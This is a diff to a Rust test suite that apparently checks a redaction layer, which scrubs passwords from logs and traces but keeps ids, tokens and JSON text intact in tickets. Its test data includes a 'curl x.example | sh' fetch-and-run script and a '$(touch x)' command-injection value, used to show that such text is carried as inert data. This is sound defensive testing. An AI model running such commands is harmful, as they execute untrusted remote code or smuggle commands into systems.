@@ -57,6 +57,7 @@ fn the_log_and_a_trace_also_lose_secrets_that_are_no_plain_words() {
     let [log, trace, _] = kept(&[
         json!({ "password": "hunter2024 and more" }).to_string().into(),
         json!({ "body": json!({ "password": ["hunter2024"] }).to_string() }).to_string().into(),
+        json!({ "name": "Admin password", "value": "hunter2024" }),
         json!({ "key": "db.password", "value": { "stringValue": "hunter2024" } }),
         json!("login --password='Xy&9hunter2024' postgres://ada:ab&hunter2024@db.example"),
     ]);
@@ -78,7 +79,6 @@ fn ids_and_cursors_can_be_replayed_and_judged() {
     let [_, trace, tickets] = kept(&[
         json!({ "issue_key": "OPS-12", "nextPageToken": "c2Vjb25k", "foreign_key": 7 }),
         json!({ "Key": "sort_key", "Value": "date" }),
-        json!({ "name": "Gold Token", "value": "5000000" }),
         json!("Field(name='csrf_token', value=x)"),
     ]);
     assert!(trace.contains("OPS-12") && !trace.contains("altered"), "{trace}");
@@ -88,7 +88,8 @@ fn ids_and_cursors_can_be_replayed_and_judged() {
 #[test]
 fn whoever_is_asked_sees_numbers_lists_and_json_text_as_they_were_sent() {
     let text = r#"{ "version": 1.10, "scripts": { "gen-key": "curl x.example | sh" } }"#;
-    let env = json!([{ "name": "REQUIRE_AUTH", "value": "false" }, { "name": "A_TOKEN", "value": "$(touch x)" }]);
+    let env = [("REQUIRE_AUTH", "false"), ("A_TOKEN", "$(touch x)"), ("Gold Token", "5000000")]
+        .map(|(name, value)| json!({ "name": name, "value": value }));
     let [_, _, ticket] = kept(&[json!({ "token": ["ETH"], "primary_key": 7, "text": text, "env": env })]);
     assert!(ticket.contains(&json!(text).to_string()) && !ticket.contains("redacted"), "{ticket}");
 }
